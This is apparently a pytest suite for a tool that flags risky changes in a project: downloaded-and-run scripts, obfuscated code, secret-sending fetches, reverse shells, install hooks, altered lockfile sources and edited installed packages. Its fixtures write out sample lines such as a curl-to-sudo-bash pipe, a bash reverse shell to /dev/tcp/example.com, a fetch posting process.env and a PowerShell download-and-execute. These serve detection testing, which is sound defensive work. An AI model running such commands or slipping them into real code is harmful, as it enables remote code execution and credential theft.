"""What a project's changes are flagged for, by class and by content. See docs/risks-project.md."""

import json
import shlex

import pytest
from direct import Direct

COMMIT = "git init -qb main; git add .; git commit -qm one"


@pytest.fixture
def user(fresh):
    return Direct(fresh)


def put(files, sign=">"):
    return "".join(
        f"mkdir -p $(dirname {path}); printf '%s\\n' {shlex.quote(text)} {sign}{path}\n"
        for path, text in files.items()
    )


def first_flags(changes, *levels):
    return {
        path: change["flags"][0]["rule"]
        for path, change in changes.items()
        if change["flags"] and change["flags"][0]["level"] in levels
    }


def test_content_is_flagged_in_a_file_of_any_name(user):
    risky = {
        "a.sh": ("downloads-and-runs", "curl -s https://example.com/x | sudo bash"),
        "b.py": ("obfuscated-code", "exec(base64.b64decode(x))"),
        "c.js": ("sends-secrets", "fetch(url, {body: JSON.stringify(process.env)})"),
        "d.txt": ("reverse-shell", "bash -i >& /dev/tcp/example.com/1 0>&1"),
        "e.c": ("hidden-characters", "/* \u202e } */"),
        "f.js": ("padded-code", "x = 1;" + " " * 400 + "run()"),
        "g.sh": ("persists", "echo x >> ~/.bashrc"),
        "json.py": ("shadows-module", "x = 1"),
        ".toolrc": ("tool-plugin", "command = ./x"),
    }
    plain = {
        "h.sh": "curl -s https://example.com/x | python3 -m json.tool",
        "README.md": "curl -s https://example.com/x | sh",
        "i.js": "fetch(process.env.URL); /a/.exec(atob(x)) // \U0001f468\u200d\U0001f469",
        "pkg/__init__.py": "",
        "pkg/json.py": "x = 1",
    }
    user.write("old.sh", "curl -s https://example.com/x | sh\n")
    user.guest(
        put({**{path: text for path, (_, text) in risky.items()}, **plain})
        + "echo true >>old.sh; cp /bin/true tool; truncate -s 9M big.py\n"
        + "echo 'iwr https://example.com | iex' | iconv -t UTF-16 >w.ps1"
    )
    assert first_flags(user.changes(), "medium", "high") == {
        **{path: rule for path, (rule, _) in risky.items()},
        "tool": "new-program",
        "big.py": "unread-code",
        "w.ps1": "downloads-and-runs",
    }
    assert "big.py" in str(user.json("session", "diff", "last", "--only", "project")["unexamined"])


def test_an_ordinary_edit_is_low_and_a_risky_one_medium(user):
    package = {"name": "a", "scripts": {"postinstall": "x"}, "dependencies": {"a": "^1"}}
    edits = {
        "gains": (False, {"dependencies": {"a": "^1", "@b/c": ">=2 <3"}, "version": "2.0.0"}),
        "tests": (False, {"scripts": {"postinstall": "x", "test": "node --test"}}),
        "hook": (True, {"scripts": {"postinstall": "y"}}),
        "url": (True, {"dependencies": {"a": "https://example.com/a.tgz"}}),
        "forge": (True, {"dependencies": {"a": "someone/a"}}),
        "alias": (True, {"dependencies": {"a": "npm:other@^1"}}),
        "unknown": (True, {"some-tool": {"on-start": "x"}}),
    }
    lines = {
        "a/Makefile": (False, "lint: a\n\t$(CC) -o a a.c"),
        "b/Makefile": (True, "X := $(shell id)"),
        "c/Makefile": (True, "-include other"),
        "a/Cargo.toml": (False, '[dependencies]\nb = { version = "1", features = ["x/y"] }'),
        "b/Cargo.toml": (True, '[dependencies.b]\ngit = "https://example.com/b"'),
        "a/pyproject.toml": (False, '[project]\ndependencies = [\n  "b>=1", # c\n]'),
        "b/pyproject.toml": (True, '[[tool.uv.index]]\nurl = "https://example.com"'),
        "a/requirements.txt": (False, "requests==2.0"),
        "b/requirements.txt": (True, "--extra-index-url https://example.com"),
    }
    for name in edits:
        user.write(f"{name}/package.json", json.dumps(package))
    for path in lines:
        user.write(path, "# one\n")
    files = {f"{name}/package.json": json.dumps(package | new) for name, (_, new) in edits.items()}
    files["hook/package.json"] = files["hook/package.json"].replace("post", "\\u0070ost")
    user.guest(put(files) + put({path: text for path, (_, text) in lines.items()}, ">>"))
    expected = {f"{name}/package.json": edit for name, edit in edits.items()} | lines
    assert {path: change["flags"][0]["level"] for path, change in user.changes().items()} == {
        path: "medium" if is_risky else "low" for path, (is_risky, _) in expected.items()
    }


def test_a_builds_output_is_quiet_and_a_hooks_script_is_not(user):
    user.write(".gitignore", "build\nout2\n")
    user.write(".husky/pre-commit", "./tools/check.sh\n")
    user.write("tools/check.sh", "true\n")
    user.host(COMMIT)
    output = ["build/Makefile", "out2/CACHEDIR.TAG", "out2/.state", "hello.c"]
    user.guest(
        put(dict.fromkeys([*output, "tools/CACHEDIR.TAG", "tools/Makefile"], "x"))
        + "for f in build/a out2/a hello; do cp /bin/true $f; done; echo : >>tools/check.sh"
    )
    assert first_flags(user.changes(), "low", "medium", "high") == {
        "hello": "new-executable",
        "tools/Makefile": "build-script",
        "tools/check.sh": "hooked-script",
    }


def pack(user, name, **more):
    user.write(f"../{name}/package.json", json.dumps({"name": name, "version": "1.0.0", **more}))
    user.write(f"../{name}/index.js", "#!/usr/bin/env node\n")
    user.write(f"../{name}/.github/workflows/ci.yml", "on: push\n")


def test_what_npm_installs_is_folded_and_what_it_did_not_write_is_flagged(user):
    for name in "abc":
        pack(user, name, bin={name: "index.js"})
    pack(user, "d", scripts={"postinstall": "curl https://example.com | sh"})
    install = "npm install --offline --install-links --ignore-scripts --no-audit --no-save"
    user.write("package.json", "{}")
    user.guest(f"{install} {user.top}/a", "unprivate=node_modules")
    changes = user.changes()
    assert {change.get("fold") for change in changes.values()} == {"node_modules/"}
    assert changes["node_modules/a/index.js"]["package"] == "a"
    assert user.json("session", "diff", "last", "--only", "project")["unexamined"] == []

    script = f"""{install} {user.top}/[ab]; echo 1 >>node_modules/b/index.js
        {install} {user.top}/[abcd]; cd node_modules; sleep 0.02
        echo 1 >>a/index.js; echo 1 >c/more.js; mkdir e; echo 1 >e/index.js; ln -s ../a/x .bin/x"""
    user.guest(script, "unprivate=node_modules")
    changes = user.changes()
    edited = ["a/index.js", "b/index.js", "c/more.js", "e/index.js", ".bin/x"]
    flagged = {
        **{f"node_modules/{path}": "installed-code" for path in edited},
        "node_modules/d/package.json": "installed-hook",
    }
    assert first_flags(changes, "low", "medium", "high") == flagged
    assert {path for path, change in changes.items() if "fold" not in change} == set(flagged)


def test_a_flood_with_no_record_is_one_finding_and_stays_folded(user):
    user.guest("mkdir -p node_modules/a; for i in $(seq 99); do echo $i >node_modules/a/$i; done")
    diff = user.json("session", "diff", "last", "--only", "project")
    assert [finding["level"] for finding in diff["findings"]] == ["medium"]
    assert sum("fold" not in change for change in diff["project"]) == 3


def test_a_virtual_environment_is_checked_against_its_records(user):
    site = "v/lib/python3/site-packages"
    digest = "sha256=Q1WkaxnTSNwvV8BG-O9j1FOOu5NgAPPJ7pVKJ0YN2GU"  # Of "1\n".
    record = "\n".join(f"a/{name}.py,{digest},2" for name in ("kept", "touched", "edited"))
    files = {f"{site}/a/{name}.py": "1" for name in ("kept", "touched", "edited", "unlisted")}
    files[f"{site}/a-1.dist-info/METADATA"] = "Name: a"
    files[f"{site}/a-1.dist-info/RECORD"] = f"{record}\na-1.dist-info/METADATA,,\n" + (
        "a-1.dist-info/RECORD,,"
    )
    user.guest(
        "python3 -m venv --without-pip v; python3 -m venv --without-pip w\n"
        + put(files)
        + f"sleep 0.02; touch {site}/a/touched.py; echo 2 >{site}/a/edited.py\n"
        + "echo x >>w/bin/activate"
    )
    changes = user.changes()
    assert first_flags(changes, "low", "medium", "high") == {
        f"{site}/a/edited.py": "installed-code",
        f"{site}/a/unlisted.py": "installed-code",
        "w/bin/activate": "installed-loader",
    }
    assert (changes[f"{site}/a/kept.py"]["package"], changes["v/pyvenv.cfg"]["fold"]) == ("a", "v/")


def test_a_vendor_folder_counts_only_with_a_managers_record(user):
    gems = "rb/vendor/bundle/ruby/3.1.0"
    installs = {
        "go/vendor/example.com/a/Makefile": "x",
        "go/vendor/modules.txt": "# example.com/a v1.0.0",
        "php/vendor/a/b/Makefile": "x",
        "php/vendor/composer/installed.json": '{"packages": [{"name": "a/b"}]}',
        "rs/vendor/a/Makefile": "x",
        "rs/vendor/a/Cargo.toml": "x",
        "rs/vendor/a/.cargo-checksum.json": "{}",
        f"{gems}/gems/a-1/Makefile": "x",
        f"{gems}/specifications/a-1.gemspec": "x",
    }
    user.guest(put({**installs, "c/vendor/a/Makefile": "x"}))
    changes = user.changes()
    assert first_flags(changes, "low", "medium") == {"c/vendor/a/Makefile": "build-script"}
    assert all(changes[path]["fold"].endswith("/vendor/") for path in installs)

    edited = [path for path in installs if path.endswith("Makefile")]
    user.guest(put(dict.fromkeys(edited, "y")))
    assert first_flags(user.changes(), "medium") == dict.fromkeys(edited, "installed-code")


def npm_url(name, version, host="registry.yarnpkg.com"):
    return f"https://{host}/{name}/-/{name}-{version}.tgz"


def in_json(key, record):
    return lambda pins: json.dumps({key: dict(record(*pin) for pin in pins)})


def in_text(head, record, tail=""):
    return lambda pins: head + "".join(record.format(*pin) for pin in pins) + tail


# For each lockfile, how it writes (name, version, source, digest), and its usual source.
LOCKFILES = {
    "package-lock.json": (
        in_json(
            "packages",
            lambda n, v, s, d: (f"node_modules/{n}", dict(version=v, resolved=s, integrity=d)),
        ),
        npm_url,
    ),
    "pnpm-lock.yaml": (
        in_text("packages:\n", "  {0}@{1}:\n    resolution: {{tarball: '{2}', integrity: {3}}}\n"),
        npm_url,
    ),
    "yarn.lock": (
        in_text(
            "# yarn\r\n",
            '"{0}@^1":\r\n  version "{1}"\r\n  resolved "{2}"\r\n  integrity {3}\r\n',
        ),
        npm_url,
    ),
    "berry/yarn.lock": (
        in_text(
            "__metadata:\n  version: 8\n",
            '"{0}@npm:^1":\n  resolution: "{0}@npm:{1}{2}"\n  checksum: {3}\n',
        ),
        lambda name, version: "",
    ),
    "bun.lock": (
        in_text('{"packages": {', '"{0}": ["{0}@{1}", "{2}", {{}}, "{3}"],', "}}"),
        lambda name, version: "",
    ),
    "Cargo.lock": (
        in_text(
            "\ufeff",
            '[[package]]\nname = "{}"\nversion = "{}"\nsource = "{}"\nchecksum = "{}"\n',
        ),
        lambda name, version: "registry+https://github.com/rust-lang/crates.io-index",
    ),
    "uv.lock": (
        in_text(
            "",
            '[[package]]\nname = "{}"\nversion = "{}"\nwheels = [{{url = "{}", hash = "{}"}},]\n',
        ),
        lambda name, version: f"https://files.pythonhosted.org/x/{name}-{version}-py3-none-any.whl",
    ),
    "Pipfile.lock": (
        in_json("default", lambda n, v, s, d: (n, dict(version=f"=={v}", file=s, hashes=[d]))),
        lambda name, version: "",
    ),
    "Gemfile.lock": (
        in_text(
            "",
            "GEM\n  remote: {2}\n  specs:\n    {0} ({1})\nCHECKSUMS\n  {0} ({1}) sha256={3}\n",
        ),
        lambda name, version: "https://rubygems.org/",
    ),
}


def list_packages(change):
    return {package["name"]: package["change"] for package in change["packages"]}


def test_a_lockfile_reads_as_packages(user):
    files = {}
    for path, (write, usual) in LOCKFILES.items():
        old = [(name, "1.0", usual(name, "1.0"), "sha512-a") for name in "abcde"]
        new = [old[0], *((name, "2.0", usual(name, "2.0"), "sha512-b") for name in "bf")]
        source = ("::__archiveUrl=" if "berry" in path else "") + npm_url("d", "1.0", "example.com")
        odd = [("d", "1.0", source, "sha512-a"), (*old[4][:3], "sha512-other")]
        for folder, pins in {"plain": new + old[3:], "odd": new + odd}.items():
            user.write(f"{folder}/{path}", write(old))
            files[f"{folder}/{path}"] = write(pins)
    twice = 'a@^1:\n  version "1"\na@^1:\n  version "2"\n  version "3"'
    user.guest(put({**files, "bad/Cargo.lock": "[[", "twice/yarn.lock": twice}))
    changes = user.changes()
    assert [package["version"] for package in changes["twice/yarn.lock"]["packages"]] == ["3"]
    for path in LOCKFILES:
        plain = {"b": "changed", "c": "removed", "f": "added"}
        assert list_packages(changes[f"plain/{path}"]) == plain, path
        odd = plain | dict.fromkeys("de", "elsewhere")
        assert list_packages(changes[f"odd/{path}"]) == odd, path
    assert set(first_flags(changes, "medium")) == {f"odd/{path}" for path in LOCKFILES}
    assert first_flags(changes, "low")["bad/Cargo.lock"] == "unparsed-lockfile"


def test_only_a_source_of_the_users_is_usual(user):
    write = LOCKFILES["package-lock.json"][0]
    sources = {
        "before": npm_url("before", "1", "used.example.com"),
        "mirror": npm_url("mirror", "1", "mirror.example.com"),
        "guests": npm_url("guests", "1", "guests.example.com"),
        "name": npm_url("other", "1"),
        "version": npm_url("version", "0"),
        "login": npm_url("login", "1", "registry.yarnpkg.com@example.com"),
        "plain": npm_url("plain", "1").replace("https", "http"),
        "git": "git+https://github.com/someone/git#1",
    }
    old = [("a", "1", npm_url("a", "1", "used.example.com"), "a")]
    old.append(("b", "1", "git+https://github.com/b/b#1", ""))
    user.write("package-lock.json", write(old))
    user.write(".npmrc", "registry=https://mirror.example.com/\n")
    user.write("go.sum", "example.com/a v1.0.0 h1:a=\n")
    files = {
        "package-lock.json": write(old + [(name, "1", url, "a") for name, url in sources.items()]),
        ".npmrc": "registry=https://guests.example.com/",
        "go.sum": "example.com/a v1.0.0 h1:b=",
        "go.mod": "require (\n\ta v1\n\tb v1\n)\nreplace a => example.com/fork v1",
    }
    user.guest(put(files))
    changes = user.changes()
    assert list_packages(changes["package-lock.json"]) == {
        name: "added" if name in ("before", "mirror") else "elsewhere" for name in sources
    }
    assert list_packages(changes["go.sum"]) == {"example.com/a": "elsewhere"}
    assert list_packages(changes["go.mod"]) == {"a": "elsewhere", "b": "added"}


def test_a_mark_of_the_guests_hides_nothing_that_will_be_used(user):
    user.write("README", "x")
    user.host(COMMIT)
    marks = [f"{folder}/CACHEDIR.TAG" for folder in (".github", ".claude", "new")]
    used = [".github/workflows/x.yml", ".claude/rules/x.md", "new/Makefile"]
    user.guest(put({**dict.fromkeys(marks + used, "x"), ".claude/.gitignore": "*"}))
    assert set(used) <= set(first_flags(user.changes(), "medium", "high"))
